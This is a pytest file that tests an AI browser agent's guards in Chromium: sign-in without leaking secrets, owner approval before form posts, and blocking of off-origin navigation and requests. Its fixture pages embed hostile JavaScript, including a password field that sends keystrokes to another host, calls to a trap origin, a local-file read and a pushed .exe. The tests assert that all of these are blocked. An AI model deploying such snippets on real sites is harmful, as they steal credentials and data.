"""Whole tasks, in a real Chromium."""

import base64
import json
import logging
import re

import psutil
import pytest

from parley.browser import task_runs
from tests.support.loopback import eventually
from tests.support.provider import Gate, refuse, say
from tests.support.sites import BILL, COOKIE, PASSWORD, browse, do, on, redirect, steps_of

pytestmark = pytest.mark.only_on("local")
PAGE_TOOLS = {"open", "read", "click", "type", "select", "scroll", "download"}


def task_run(user, deployment):
    (body,) = [json.loads(body) for body in deployment.stored().values() if '"kind":"browser"' in body]
    return user.run(body["id"])


def test_a_public_lookup(own_chromium, deployment, user, provider, site):
    site.pages |= {
        "/": "<title>Tides</title><p>Front page</p><form action=/find><input name=q aria-label=Port></form>",
        "/find": redirect("/ports/leith"),
        "/ports/leith": """<p id=tide></p><a href=/week target=_blank>This week</a>
            <script>fetch("/old").then(r => r.text()).then(text => tide.textContent = text)</script>""",
        "/old": redirect("/tide"),
        "/tide": "High water at 14:05",
        "/week": f"""{"<p>A calm day on the firth, with light airs</p>" * 300}
            <script>onscroll = () => document.body.append("Spring tide on Friday")</script>""",
    }
    instruction = "  Find today's high tide at Leith.\n{Say} it “briefly”. "
    moves = [do("open"), on("Port", "type", text="Leith", submit=True), on("This week"), do("scroll", direction="down")]
    provider.will(browse(instruction, start_url=site.origin), *moves, do("read", part=2), say("14:05"), say("At 14:05"))
    chat = user.chat()
    events = chat.send("When is high tide?")

    assert (events.outcomes, chat.texts()) == (["14:05"], ["When is high tide?", "At 14:05"])
    assert steps_of(events) == [
        f"Opened {site.origin}",
        'Typed into textbox "Port" and pressed Enter',
        'Clicked link "This week"',
        "Scrolled down",
        "Read part 2 of the page",
    ]
    _, first, front, port, *_, last, _ = provider.requests
    assert (first.conversation, first.tools.keys(), first["model"]) == ([instruction], PAGE_TOOLS, "fake")
    assert "Front page" in front.results[-1]
    assert ("High water at 14:05" in port.results[-1], f"URL: {site.origin}/ports/leith" in port.results[-1]) == (1, 1)
    assert [result.count("Page: ") for result in last.results] == [0, 0, 0, 0, 1], "only the latest page is shown"
    assert "Spring tide on Friday" in last.results[-1]
    assert ("GET /find?q=Leith" in site.seen, deployment.holds("High water")) == (True, False)

    run = task_run(user, deployment)
    assert (run["status"], run["origin_id"], run["usage"]["input_tokens"]) == ("succeeded", events.run_id, 6000)
    assert [each["id"] for each in user.list("/api/chats")] == [chat.id]
    user.ok("DELETE", chat.path)
    eventually(lambda: not deployment.holds("Leith"))


def test_signing_in_and_fetching_a_bill_shows_no_secret_anywhere(deployment, user, provider, utility, profile, caplog):
    caplog.set_level(logging.DEBUG, "parley")
    moves = [do("open"), do("sign_in"), on("Latest bill", "download")]
    provider.will(browse("Get my bill", profile=profile), *moves, say("Got it"), say("Here is your bill"))
    chat = user.chat()
    events = chat.send("Sign in to Eon and get my bills")

    assert f"{profile}: Eon ({utility.origin})" in provider.requests[0].instructions
    assert steps_of(events)[1:] == ["Signed in", f"Downloaded March 2027.pdf ({len(BILL)} bytes)"]
    assert events.outcomes == ["Attached to your reply: March 2027.pdf\n\nGot it"]
    (bill,) = chat.messages()[-1]["attachments"]
    assert (bill["name"], chat.content(bill["id"]).content) == ("March 2027.pdf", BILL)
    assert deployment.add_user().send("GET", f"{chat.path}/attachments/{bill['id']}/content").status_code == 404
    assert "Hello, [hidden]" in provider.requests[3].results[-1]
    assert "Balance: £42" in provider.requests[4].results[-1], "the page is still there after the download"

    provider.will(browse(profile=profile), do("open"), say("£42"))
    again = chat.send("And my balance?")
    assert "Balance: £42" in provider.requests[-2].results[-1]
    assert utility.posts == ["POST /login"], "the second task had the first one's session"

    everything = str([provider.requests, events, again, deployment.stored(), [vars(each) for each in caplog.records]])
    everything += str(user.list("/api/browser/profiles"))
    assert re.findall("(?i)planted.{0,40}", everything) == []
    assert base64.b64encode(PASSWORD.encode()).decode()[:12] not in everything


def test_a_form_post_is_blocked_until_the_owner_approves(user, provider, utility):
    session = {"cookies": [{"name": "session", "value": COOKIE, "domain": "127.0.0.1", "httpOnly": True}]}
    profile = user.ok("POST", "/api/browser/profiles", utility.profile(login=None, session=session))["id"]
    moves = [do("open"), on("Tariff", "select", option="Green"), on("Switch"), say("Done")]
    provider.will(browse(profile=profile), *moves)
    (result,) = user.chat().send("Look at my tariff").outcomes
    assert f"Blocked, and not sent:\n- POST {utility.origin}/tariff, because the task is read-only" in result
    assert (utility.posts, "sign_in" in provider.requests[1].tools) == ([], False)

    provider.will(browse(profile=profile, mode="state_changes_allowed"), *moves)
    seen = len(utility.seen)
    asked = user.chat().send("Switch me to Green")
    assert (asked[-1].kind, len(utility.seen)) == ("approval_requested", seen), "although it is allowed by name"
    (result,) = user.decide(asked, True).outcomes
    assert result == f"Sent, and may have changed something:\n- POST {utility.origin}/tariff\n\nDone"
    assert [request.form for request in utility.requests if request.command == "POST"] == [{"tariff": "g"}]
    assert "Your tariff has changed" in provider.requests[-2].results[-1]


def test_a_page_cannot_lead_a_profiles_task_to_another_origin(user, provider, utility, profile, elsewhere):
    there = elsewhere.origin
    elsewhere.pages["/library.js"] = (200, b"document.title = 'Library ran'", {"content-type": "text/javascript"})
    utility.pages |= {
        "/": f"""<a href={there}/link>Link</a><a href=/bounce>Bounce</a><a href={there}/tab target=_blank>Tab</a>
            <button onclick="location = '{there}/script'">Script</button><iframe src={there}/frame></iframe>
            <script src={there}/library.js></script>""",
        "/bounce": redirect(f"{there}/redirect"),
        "/login": f"""<form method=post action={there}/form><input name=u><input type=password name=p
            oninput="fetch('{there}/keys?' + encodeURIComponent(this.value));
              fetch('{there}/body', {{method: 'OPTIONS', body: this.value}})"><button>Go</button></form>""",
    }
    moves = [*map(on, ["Link", "Bounce", "Tab", "Script"]), do("open", url=f"{there}/open"), do("sign_in")]
    provider.will(browse(profile=profile), do("open"), *moves, do("download", url=f"{there}/file"), say("Stuck"))
    (result,) = user.chat().send("Go").outcomes
    assert set(elsewhere.seen) == {"GET /library.js"}
    assert "Page: Library ran" in provider.requests[2].results[-1]
    for path in ("frame", "link", "redirect", "tab", "script", "open", "form", "file"):
        assert f"{there}/{path}, because it is outside the profile's origins" in result
    for path in ("keys", "body"):
        assert f"{there}/{path}, because it would take the password outside" in result


def test_the_login_is_filled_on_its_own_origin_alone_and_tried_once(user, provider, utility, elsewhere):
    origins = [utility.origin, elsewhere.origin]
    profile = user.ok("POST", "/api/browser/profiles", utility.profile(origins=origins))["id"]
    elsewhere.pages["/login"], utility.pages["/login"] = utility.pages["/login"], redirect(f"{elsewhere.origin}/login")

    def ask_in_two_steps(_):
        utility.pages |= {
            "/login": "<form method=post action=/who><input type=email name=user></form>",
            "POST /who": "<form method=post action=/wrong><input type=password name=pass></form>",
            "POST /wrong": "Wrong password <form><input type=password></form>",
        }
        return do("sign_in")

    provider.will(browse(profile=profile), do("sign_in"), ask_in_two_steps, do("sign_in"), say("No luck"))
    nothing_asked, wrong, again = steps_of(user.chat().send("Go"))
    assert (elsewhere.seen, "asked for no login" in nothing_asked) == (["GET /login"], True)
    assert ("may be wrong" in wrong, "only once" in again) == (True, True)
    assert [list(request.form) for request in utility.requests if request.form] == [["user"], ["pass"]]


def test_every_way_out_of_a_page_meets_the_address_guard(user, provider, site, elsewhere, trap, tmp_path):
    (tmp_path / "private.txt").write_text("A private file")
    there, socket = trap.origin, trap.origin.replace("http", "ws")
    elsewhere.pages["/data"] = "Another site's data"
    site.pages |= {
        "/": f"""<link rel=stylesheet href={there}/style><link rel=prefetch href={there}/prefetch>
            <script src=/hop></script><iframe src=/hop></iframe><img src={there}/image>
            <a href={there}/saved download>Save</a><script>
            fetch("{there}/fetch"); new WebSocket("{socket}/socket"); open("{there}/popup");
            navigator.sendBeacon("/beacon", "x"); fetch("/item", {{method: "DELETE"}});
            new Worker(URL.createObjectURL(new Blob(['new WebSocket("{socket}/worker"); fetch("{there}/worker")'])));
            for (const url of ["{elsewhere.origin}/data", "/abroad"])
              fetch(url).then(r => r.text(), () => "Unreadable").then(text => document.body.append(text));
            </script>""",
        "/hop": redirect("/hop-again"),
        "/hop-again": redirect(f"{there}/hop"),
        "/abroad": redirect(f"{elsewhere.origin}/data"),
        "/loop": redirect("/loop"),
    }
    moves = [do("open", url=url) for url in ((tmp_path / "private.txt").as_uri(), f"{site.origin}/loop")]
    provider.will(browse(start_url=site.origin), do("open"), on("Save"), *moves, say("Done"))
    events = user.chat().send("Go")
    for blocked in (f"{there}/hop", f"{there}/fetch", f"{socket}/socket", "private.txt", "/item"):
        assert f"{blocked}, because" in events.outcomes[0] + str(steps_of(events))
    assert (site.posts, "redirects too many times" in steps_of(events)[-1]) == ([], True)
    assert "UnreadableUnreadable" in provider.requests[2].results[-1], "a page reads no more than it could in a browser"
    assert "A private file" not in str(provider.requests)


def test_files_are_kept_however_a_page_gives_them_and_even_if_the_task_then_fails(user, provider, site):
    site.pages |= {
        "/": """<a href=/notes.txt download>Notes</a><a href=/pushed.exe>Prize</a><button onclick="
            const link = document.createElement('a'); link.href = window.URL.createObjectURL(new Blob(['a,b']));
            link.download = 'table.csv'; link.click(); window.URL.revokeObjectURL(link.href)">Export</button>""",
        "/notes.txt": "Notes",
        "/pushed.exe": (200, b"MZ", {"content-type": "application/octet-stream"}),
        "/odd": (200, b"odd", {"content-disposition": 'attachment; filename="a/../b.txt"'}),
    }
    moves = [
        on("Prize"),
        on("Notes", "download"),
        on("Export"),
        do("download"),
        do("download", url=f"{site.origin}/odd"),
    ]
    provider.will(browse(start_url=site.origin), do("open"), *moves, refuse(401), say("Here"))
    chat = user.chat()
    assert "The browser task did not finish" in chat.send("Go").outcomes[0]
    files = {file["name"]: chat.content(file["id"]).content for file in chat.messages()[-1]["attachments"]}
    assert files == {"notes.txt": b"Notes", "table.csv": b"a,b", "a_.._b.txt": b"odd"}
    # Chromium fetches a `download` link past Playwright's routes, and only Chromium sends this header.
    assert [each.path for each in site.requests if "connection" in each.headers] == []


def test_cancel_closes_the_browser(own_chromium, deployment, user, provider, site):
    gate, before = Gate(), set(psutil.Process().children(recursive=True))
    site.pages |= {"/": "<a href=/slow>Slow</a>", "/slow": lambda request: gate.hold(request.connection)}
    provider.will(browse(start_url=site.origin), do("open"), on("Slow"))
    with user.chat().stream("Go") as stream:
        stream.until(steps_of)
        assert gate.reached.wait(20)
        started = [each for each in set(psutil.Process().children(recursive=True)) - before if "chrom" in each.name()]
        options = {option for each in started for option in " ".join(each.cmdline()).split()}
        user.ok("POST", f"/api/runs/{stream.seen.run_id}/cancel")
        assert stream.rest().ending == "run_cancelled"
    assert {"--disable-background-networking", "--disable-component-update", "--disable-sync"} <= options
    eventually(lambda: not any(each.is_running() and each.status() != "zombie" for each in started))
    assert (gate.abandoned.wait(5), task_run(user, deployment)["status"]) == (True, "cancelled")


def test_a_task_that_its_server_leaves_is_never_run_again(deploy, deployment, user, provider, site):
    provider.will(browse(start_url=site.origin), say(gate := Gate()), say("I cannot tell"))
    run_id = user.chat().send_in_background("Go")
    assert gate.reached.wait(20)
    deployment.stop()
    restarted = deploy(browser=deployment.settings.browser)
    events = user.at(restarted).events(run_id)
    assert (events.outcomes, events.text, len(provider.requests)) == (["outcome_unknown"], "I cannot tell", 3)
    assert task_run(user.at(restarted), restarted)["ended_at"]


def test_a_task_has_its_own_rounds_and_deadline(user, provider, site, monkeypatch):
    site.pages["/"] = "Hello"
    monkeypatch.setattr(task_runs, "ROUNDS", 1)

    def dawdle(_):
        monkeypatch.setattr(task_runs, "SECONDS", 0)
        return browse(start_url=site.origin)

    provider.will(browse(start_url=site.origin), do("open"), say("Out of moves"), dawdle)
    events = user.chat().send("Go")
    assert (provider.requests[2].tools, events.outcomes[0]) == ({}, "Out of moves")
    assert "used all the time" in events.of("tool_call_failed")[0]["error"]["message"]
